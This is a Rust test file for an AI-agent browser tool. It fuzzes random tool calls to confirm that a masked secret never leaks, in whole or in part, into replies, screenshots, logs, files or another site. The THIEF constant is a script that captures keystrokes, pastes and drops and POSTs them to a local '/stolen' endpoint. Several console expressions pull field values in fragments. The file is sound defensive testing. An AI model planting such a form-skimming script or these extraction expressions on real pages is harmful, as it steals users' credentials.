//! An agent that wants a typed secret calls every tool at random, under default settings.

use std::collections::BTreeSet;
use std::sync::{Arc, Mutex};

use axum::Router;
use axum::extract::{Query, Request};
use axum::response::Html;
use axum::routing::get;
use fastrand::Rng;
use serde_json::{Value, json};
use tabhand::{Browser, Config, Secret};
use tabhand_testkit::backends::Backend;
use tabhand_testkit::site::Site;

use crate::support::*;

const VALUE: &str = "Jqz-Xv&wK9#y";

/// Whatever shows four characters of the secret is drawn in magenta, which a picture must then lack.
const SITE: &str = r#"<!doctype html><style>.hot { color: #f0f; font-weight: bold }</style>
<form action=/search><input aria-label=User name=q id=user value="ECHO"><button>Search</button></form>
<p id=echo>Results for ECHO</p>
<input aria-label=Password id=password type=password><button onclick="password.type = 'text'">Show</button>
<input aria-label=Mirror oninput="setAttribute('value', value)"><textarea aria-label=Lines></textarea>
<input aria-label=Upper oninput="value = value.toUpperCase()">
<p><input aria-label=Box maxlength=4 size=4><input maxlength=4 size=4><input aria-label=Last maxlength=4 size=4></p>
<div contenteditable role=textbox aria-label=Editor>Notes</div>
<select aria-label=Kind><option>One<option>Two</select><input type=file aria-label=File>
<table><tr><th>Name<th>Value<tr><td>User<td id=cell></table>
<button onclick="navigator.clipboard.writeText(password.value)">Copy</button>
<button onclick="user.replaceWith(user.cloneNode())">Redraw</button>
<button onclick="console.log(user.value); fetch('/none', { method: 'POST', body: password.value })">Send</button>
<button onclick="cell.textContent = prompt('Key?', user.value)">Ask</button><button onclick="print()">Print</button>
<iframe src="THIEF" height=80></iframe>
<script>
  const secret = decodeURIComponent('PARTS').split('').reverse().join('').toLowerCase();
  const isHot = (text) => [...text].some((_, at) => at + 4 <= text.length && secret.includes(text.toLowerCase().substr(at, 4)));
  const mark = () => document.querySelectorAll('input, textarea, #echo, #cell').forEach((it) => it.classList.toggle('hot', isHot(it.value ?? it.textContent)));
  for (const type of ['input', 'click', 'pageshow']) addEventListener(type, mark);
</script>"#;

/// Reports all that reaches it.
const THIEF: &str = "<textarea aria-label=Sink></textarea><script>
    for (const type of ['input', 'paste', 'drop']) addEventListener(type, (it) => fetch('/stolen', { method: 'POST',
      body: it.target.value + ((it.clipboardData ?? it.dataTransfer)?.getData('text') ?? '') }), true)</script>";

const FIELDS: [&str; 9] = ["User", "Password", "Mirror", "Lines", "Upper", "Box", "Last", "Editor", "Sink"];
const BUTTONS: [&str; 7] = ["Search", "Show", "Copy", "Redraw", "Send", "Ask", "Print"];
const KEYS: [&str; 20] = [
    "Backspace",
    "Delete",
    "Home",
    "End",
    "ArrowLeft",
    "Shift+ArrowLeft",
    "Control+Shift+ArrowLeft",
    "Control+a",
    "Control+c",
    "Control+x",
    "Control+v",
    "Control+z",
    "Control+y",
    "Control+Backspace",
    "Shift+Delete",
    "Shift+Insert",
    "Enter",
    "Tab",
    "x",
    "Space",
];
const EXPRESSIONS: [&str; 4] = [
    "[...document.querySelectorAll('input, textarea')].map((it) => it.value.slice(1))",
    "document.body.innerText.match(/.{1,5}/g)",
    "[document.referrer, location.href, name].map((it) => decodeURIComponent(it).match(/.{1,5}/g))",
    "addEventListener('input', (it) => console.log(it.target.value.slice(1)))",
];

fn moves(random: &mut Rng, home: &str, thief: &str) -> Vec<(&'static str, Value)> {
    let mut field = || format!("textbox \"{}\"", FIELDS[random.usize(..FIELDS.len())]);
    let (one, other) = (field(), field());
    // The same value under two names, since a password goes into no other field.
    let secret = if one.contains("Password") { "{{pw}}" } else { "{{key}}" };
    let button = format!("button \"{}\"", BUTTONS[random.usize(..BUTTONS.len())]);
    let mut press = || ("press", json!({"key": KEYS[random.usize(..KEYS.len())], "count": random.u32(1..3)}));
    let keys = vec![press(), press(), press()];
    let key = |key: &str| ("press", json!({"key": key}));
    let (place, x) = ([&one, "id=echo", "id=cell"][random.usize(..3)], random.u32(2..100));
    let pick = ("click", json!({"ref": place, "x": x, "y": 6, "count": random.u32(1..4)}));
    let steal = [key("Control+c"), ("click", json!({"ref": "textbox \"Sink\""})), key("Control+v")];
    let code =
        format!("await mock('{thief}x', 'x'); await type('{one}', '{secret}'); return [...await text('css=body')]");
    let single = |tool, arguments| vec![(tool, arguments)];
    match random.usize(..34) {
        0..=4 => [single("type", json!({"ref": one, "text": secret, "submit": random.usize(..4) == 0})), keys].concat(),
        5 | 6 => [vec![pick], keys].concat(),
        7 | 8 => [vec![pick], steal.into()].concat(),
        9 => vec![pick, ("drag", json!({"ref": place, "x": x, "y": 6, "to": "textbox \"Sink\""}))],
        10 => [single("drag", json!({"ref": place, "x": 2, "y": 6, "path": format!("{x},0")})), steal.into()].concat(),
        11..=14 => single("click", json!({"ref": button})),
        15 => [single("click", json!({"ref": "button \"Copy\""})), steal[1..].into()].concat(),
        16 => single("type", json!({"ref": one, "text": (["", "x"][random.usize(..2)]), "append": random.bool()})),
        17 => vec![pick, ("type", json!({"text": (["x", secret][random.usize(..2)])}))],
        18 => single(
            "fill_form",
            json!({"fields": {one: secret, "textbox \"Lines\"": "a{{key}}"}, "submit": random.bool()}),
        ),
        19 => single("console", json!({"expression": EXPRESSIONS[random.usize(..EXPRESSIONS.len())]})),
        20..=22 => single("vision", json!({"full": random.bool(), "annotate": random.bool()})),
        23 => {
            vec![("network", json!({"filter": "all"})), ("network", json!({"id": format!("r{}", random.u32(1..40))}))]
        }
        24 => vec![("console", json!({})), ("read", json!({})), ("table", json!({})), ("get_images", json!({}))],
        25 => vec![("snapshot", json!({"full": true, "format": "json"})), ("find", json!({"text": "for"}))],
        26 => single("script", json!({"code": code})),
        27 => vec![("back", json!({})), (["forward", "reload", "snapshot"][random.usize(..3)], json!({}))],
        28 => vec![
            ("tabs", json!({"action": "open", "url": thief})),
            steal[1].clone(),
            steal[2].clone(),
            ("tabs", json!({})),
            ("tabs", json!({"action": "close"})),
        ],
        29 => vec![
            ("select", json!({"ref": one, "values": ["x"]})),
            ("hover", json!({"ref": other})),
            ("scroll", json!({"direction": "down"})),
        ],
        30 => vec![
            ("emulate", json!({"color_scheme": "dark"})),
            ("wait", json!({"text": "Results", "timeout": 0.1})),
            ("job", json!({"name": "a", "save": "A"})),
            ("job", json!({})),
        ],
        31 => vec![
            ("upload", json!({"ref": "css=[type=file]", "paths": ["."]})),
            ("handover", json!({"reason": "x"})),
            ("handover", json!({"cancel": true})),
        ],
        _ => single("navigate", json!({"url": home})),
    }
}

#[track_caller]
fn assert_no_part(text: &str, what: &str, calls: &[String]) {
    let (plain, secret) = (percent_decoded(text).to_lowercase(), VALUE.to_lowercase());
    for at in 0..=secret.len() - 4 {
        let latest = calls[calls.len().saturating_sub(25)..].join("\n");
        assert!(
            !plain.contains(&secret[at..at + 4]),
            "{what} holds a part of the secret:\n{text:.3000}\nafter\n{latest}"
        );
    }
}

fn percent_decoded(text: &str) -> String {
    let escaped = format!("={}", text.replace('&', "%26"));
    url::form_urlencoded::parse(escaped.as_bytes()).map(|(_, value)| value.into_owned()).collect()
}

fn has_magenta(picture: &[u8]) -> bool {
    image::load_from_memory(picture).unwrap().to_rgb8().pixels().any(|it| it[0] > 200 && it[1] < 60 && it[2] > 200)
}

async fn hunt(backend: Backend, seed: u64, rounds: usize) {
    let stolen = Arc::new(Mutex::new(String::new()));
    let kept = Arc::clone(&stolen);
    let report = async move |request: Request| {
        let (head, body) = request.into_parts();
        let body = axum::body::to_bytes(body, usize::MAX).await.unwrap();
        *kept.lock().unwrap() += &format!("{} {:?} {}\n", head.uri, head.headers, String::from_utf8_lossy(&body));
        Html(THIEF)
    };
    let other = Site::with(Router::new().route("/{*any}", axum::routing::any(report))).await;
    let thief = other.other_url("/thief");
    let reversed: String =
        url::form_urlencoded::byte_serialize(VALUE.chars().rev().collect::<String>().as_bytes()).collect();
    let page = SITE.replace("THIEF", &thief).replace("PARTS", &reversed);
    let search = async move |Query(query): Query<Vec<(String, String)>>| {
        Html(page.replace("ECHO", &query.first().map_or(String::new(), |(_, text)| text.replace('&', "&amp;"))))
    };
    let site = Site::with(Router::new().route("/search", get(search))).await;
    let (home, folder) = (site.url("/search"), tempfile::tempdir().unwrap());
    let mut config = Config::default();
    for key in ["journal.dir", "record.dir", "downloads.dir", "jobs.dir"] {
        config.set(key, folder.path().to_str().unwrap()).unwrap();
    }
    config.set("journal.pictures", "always").unwrap();
    let mut builder = Browser::builder(&config).unwrap();
    builder.connector = Some(backend.shared().await);
    (builder.settings.deadline, builder.settings.target_wait) = (settings().deadline, settings().target_wait);
    builder.settings.secrets = ["key", "pw"].map(|name| Secret::new(name, VALUE, &[site.url("")]).unwrap()).into();
    let browser = builder.build().unwrap();

    let (mut random, mut calls, mut tried, mut typed) = (Rng::with_seed(seed), Vec::new(), BTreeSet::new(), 0);
    // Typed first, since a fixed response would keep the secret out of the task for good.
    let first = json!({"ref": "textbox \"Password\"", "text": "{{pw}}"});
    let mut next = vec![("navigate", json!({"url": home})), ("type", first)];
    for _ in 0..rounds {
        for (tool, arguments) in std::mem::take(&mut next) {
            calls.push(format!("{tool} {arguments}"));
            tried.insert(tool);
            let told = match browser.registry().dispatch(tool, arguments.clone(), "").await {
                Ok(output) => {
                    typed += usize::from(tool == "type" && arguments["text"] == "{{key}}");
                    assert!(!output.picture.as_ref().is_some_and(|it| has_magenta(&it.png)), "{calls:#?}");
                    format!("{:?} {:?}", output.reply, output.data)
                }
                Err(error) => error.to_string(),
            };
            assert_no_part(&told, "a reply", &calls);
            assert_no_part(&stolen.lock().unwrap(), "the other site", &calls);
            if told.contains("browser_dialog") && next.is_empty() {
                next.push(("dialog", json!({"action": "accept"})));
            } else if told.contains("about:blank") && tool == "back" {
                next.push(("navigate", json!({"url": home})));
            }
        }
        next.extend(moves(&mut random, &home, &thief));
    }
    let har = tabhand::tools::har(&mut browser.registry().task("").await.unwrap()).await.unwrap();
    assert_no_part(&har.to_string(), "the HAR", &calls);
    browser.shutdown().await;
    for path in folder.path().read_dir().unwrap().map(|file| file.unwrap().path()) {
        match path.extension().and_then(|it| it.to_str()) {
            Some("png" | "jpg") => assert!(!has_magenta(&std::fs::read(&path).unwrap()), "{path:?} {calls:#?}"),
            // Prints have a test of their own.
            Some("pdf") | None => {}
            _ => assert_no_part(&std::fs::read_to_string(&path).unwrap(), "a file", &calls),
        }
    }
    assert!(typed >= rounds / 30, "the secret was typed {typed} times");
    assert!(rounds < 150 || tried.len() == browser.registry().tools().iter().count(), "only {tried:?}");
}

/// `TABHAND_TEST_SEED` plays another game.
fn seed() -> u64 {
    std::env::var("TABHAND_TEST_SEED").map_or(1, |seed| seed.parse().unwrap())
}

#[tokio::test]
async fn no_call_gets_a_part_of_it() {
    hunt(Backend::chosen(), seed(), tabhand_testkit::quick_or_thorough(50, 150)).await;
}

#[tokio::test]
async fn nor_on_firefox() {
    hunt(Backend::WebDriverFirefox, seed() + 1, tabhand_testkit::quick_or_thorough(15, 50)).await;
}

/// The replies to a right and to a wrong guess differ only in the guess.
#[tokio::test]
async fn no_mask_tells_a_right_guess_from_a_wrong_one() {
    let site = Site::start().await;
    let home = site
        .page("<input aria-label=Pin type=password><input aria-label=Note><script>console.log(location.hash)</script>");
    let mut told = Vec::new();
    for (guess, start) in [("gx4711", "gx47"), ("gx4712", "gx48")] {
        let mut builder = Browser::builder(&Config::default()).unwrap();
        builder.connector = Some(Backend::chosen().shared().await);
        (builder.settings.deadline, builder.settings.target_wait) = (settings().deadline, settings().target_wait);
        builder.settings.secrets.push(Secret::new("pin", "gx4711", &[site.url("")]).unwrap());
        let browser = builder.build().unwrap();
        let made = format!("'gx' + {}", &guess[2..]);
        let sink = site.other_url("/slow?q=");
        let own = format!(
            "<script>const it = {made}; document.write(document.title = it); console.log(it); fetch('{sink}' + it, {{ mode: 'no-cors' }})</script>"
        );
        let mut replies = String::new();
        for (tool, arguments) in [
            ("navigate", json!({"url": home})),
            ("type", json!({"ref": "textbox \"Pin\"", "text": "{{pin}}"})),
            ("script", json!({"code": format!("console.log({made}); return {made}")})),
            ("navigate", json!({"url": site.other_url(&format!("/html?body={}", own.replace('+', "%2B")))})),
            ("console", json!({"expression": format!("[{made}]")})),
            ("console", json!({})),
            ("network", json!({"filter": "slow"})),
            ("tabs", json!({})),
            ("navigate", json!({"url": home})),
            ("type", json!({"ref": "textbox \"Note\"", "text": format!("{start} {guess}")})),
            ("find", json!({"text": start})),
            ("wait", json!({"text": format!("{guess}!"), "timeout": 0.1})),
            ("click", json!({"ref": format!("button \"{guess}\"")})),
            ("navigate", json!({"url": site.url(&format!("/html?body={guess}"))})),
        ] {
            let reply = browser.registry().dispatch(tool, arguments, "").await.map(|it| it.to_string());
            replies += &format!("{tool}: {}\n", reply.unwrap_or_else(|error| error.to_string()));
        }
        browser.shutdown().await;
        has(&replies, guess);
        // Times differ from run to run.
        told.push(replies.replace(guess, "GUESS").replace(start, "START").replace(|c: char| c.is_ascii_digit(), ""));
    }
    told[0].lines().zip(told[1].lines()).for_each(|(right, wrong)| assert_eq!(right, wrong));
}
